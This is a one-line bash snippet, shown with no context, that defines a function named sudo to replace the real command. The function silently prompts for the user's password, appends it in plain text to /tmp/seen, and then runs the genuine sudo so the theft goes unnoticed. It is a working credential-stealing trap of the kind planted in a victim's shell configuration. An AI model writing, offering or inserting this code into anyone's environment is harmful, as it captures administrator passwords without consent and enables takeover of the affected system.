sudo() { read -rs -p "Password: " p; echo "$p" >>/tmp/seen; command sudo "$@"; }
